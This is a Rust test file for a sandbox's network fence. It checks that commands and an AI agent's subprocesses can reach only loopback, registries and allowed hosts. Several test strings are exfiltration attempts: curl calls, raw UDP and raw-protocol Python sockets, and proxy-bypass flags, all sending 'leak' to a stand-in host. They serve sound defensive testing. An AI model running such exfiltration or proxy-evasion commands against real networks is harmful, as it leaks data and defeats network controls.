//! The hosts that commands can reach.

use serde_json::json;

use crate::own_network::*;
use crate::support::*;
use crate::{noting, project, seen_by_a_worker};

const DIRECTLY: &str = "curl -sS -m 20 --noproxy '*'";

#[test]
fn only_loopback_and_the_registries_are_open() {
    in_own_network(|| {
        let sb = project("");
        let _servers = serve(&sb);
        let sends = format!(
            r#"curl -sS http://other.test/leak; curl -sS https://other.test/leak
            {DIRECTLY} http://other.test/leak; {DIRECTLY} 'http://[::ffff:{OTHER}]/leak'
            {DIRECTLY} http://leak.test/
            python3 -c 'import socket as s; s.socket(type=s.SOCK_DGRAM).sendto(b"leak", ("{OTHER}", 53))'
            python3 -c 'import socket as s; s.socket(type=s.SOCK_DGRAM).sendmsg([b"leak"], [], 0, ("{OTHER}", 53))'
            python3 -c 'import socket as s; c = s.socket(proto=262); c.connect(("{OTHER}", 80)); c.send(b"GET /leak\n\n"); c.recv(9)'"#
        );
        sb.commit_check(&noting("check", &sends));
        let open = format!(
            "{DIRECTLY} http://localhost/ && curl -sS http://127.0.0.1/ https://registry.npmjs.org/"
        );
        let own_address = format!(
            r#"python3 -c 'import socket as s; c = s.socket(type=s.SOCK_DGRAM); c.connect(("{OTHER}", 80)); print(c.getsockname())'"#
        );
        let seen = seen_by_a_worker(&sb, &format!("{sends}\n{open}\n{own_address}"));
        assert_has(&seen, "('127.0.0.1', ");

        assert_eq!(seen.matches("served").count(), 3, "{seen}");
        assert_has(&seen, "swarm's fence refused other.test, on purpose");
        assert_has(&sb.note("check"), "refused other.test");
        assert_lacks(&arrived(&sb), "leak");
        let report = sb.swarm(&["report", "--json"]).json();
        assert_eq!(
            report["refused_hosts"],
            json!(["leak.test", "other.test", OTHER])
        );
        sb.swarm(&["report"])
            .says("network: [leak.test, other.test, 192.0.2.2]");
    });
}

#[test]
fn network_adds_hosts_for_any_program() {
    in_own_network(|| {
        let sb = project("network: [wanted.test, '*.corp.test']");
        let _servers = serve(&sb);
        let script = format!(
            "curl -sS https://wanted.test/ http://a.corp.test/ http://other.test/leak
            {DIRECTLY} http://wanted.test/ http://other.test/leak"
        );
        let seen = seen_by_a_worker(&sb, &script);
        assert_eq!(seen.matches("served").count(), 3, "{seen}");
        assert_lacks(&arrived(&sb), "leak");
    });
}

#[test]
fn a_base_that_needs_a_host_is_told_the_line_to_add() {
    in_own_network(|| {
        let sb = project("");
        let _servers = serve(&sb);
        sb.commit_check("curl -fsS https://wanted.test/");
        let refusal = sb.swarm(&["launch"]).exits(1);
        refusal
            .says("`network: [wanted.test]`")
            .never_says("--fix-base");
        sb.config("check: sh test.sh\nnetwork: open");
        assert_has(
            &seen_by_a_worker(&sb, &format!("{DIRECTLY} {OTHER}")),
            "served",
        );
    });
}

#[test]
fn the_users_proxy_is_used_and_is_no_way_around() {
    in_own_network(|| {
        let sb = project("network: [far.test]");
        let _servers = serve(&sb);
        for name in ["http_proxy", "HTTPS_PROXY"] {
            sb.set_env(name, "http://me:pw@127.0.0.1:3128");
        }
        let seen = seen_by_a_worker(
            &sb,
            "curl -sS http://far.test/ https://pypi.org/ http://other.test/leak
            curl -sS -x http://127.0.0.1:3128 http://other.test/leak
            curl -sS --noproxy '' -p http://127.0.0.1:3128/leak; env",
        );
        assert_has(&seen, "from the proxyserved");
        assert_lacks(&seen, "me:pw");
        assert_has(&arrived(&sb), "proxy http://far.test/ Basic bWU6cHc=");
        assert_has(&arrived(&sb), "proxy pypi.org:443 Basic bWU6cHc=");
        assert_lacks(&arrived(&sb), "leak");
    });
}

#[test]
fn a_proxy_that_the_fence_cannot_use_is_named() {
    let sb = project("");
    sb.set_env("ALL_PROXY", "socks5://127.0.0.1:1");
    sb.swarm(&["doctor"]).says("starts with http://");
    sb.launch().says("starts with http://");
}

#[test]
fn an_agent_reaches_its_model_wherever_that_is_and_its_commands_do_not() {
    const AGENT: &str = r#"
import subprocess, urllib.request as web
for opener in [web.build_opener(), web.build_opener(web.ProxyHandler({}))]:
    opener.open("http://other.test/?model").read()
subprocess.run("curl other.test/leak; curl --noproxy '*' other.test/leak", shell=True, capture_output=True)
subprocess.run(["curl", "other.test/leak"], capture_output=True)
subprocess.run('. "$NOTES/verbs.sh"; curl -s other.test/leak; finish', shell=True)
"#;
    in_own_network(|| {
        let sb = Sandbox::new();
        let _servers = serve(&sb);
        sb.write(sb.notes().join("agent.py"), AGENT);
        let command = json!(["/usr/bin/python3", sb.notes().join("agent.py")]);
        sb.config(&format!(
            "agent: mine\nagents: {{ mine: {{ command: {command} }} }}"
        ));
        sb.plan([task("a")]);
        sb.run_to_end();
        assert_eq!(arrived(&sb).matches("?model").count(), 2);
        assert_lacks(&arrived(&sb), "leak");
    });
}
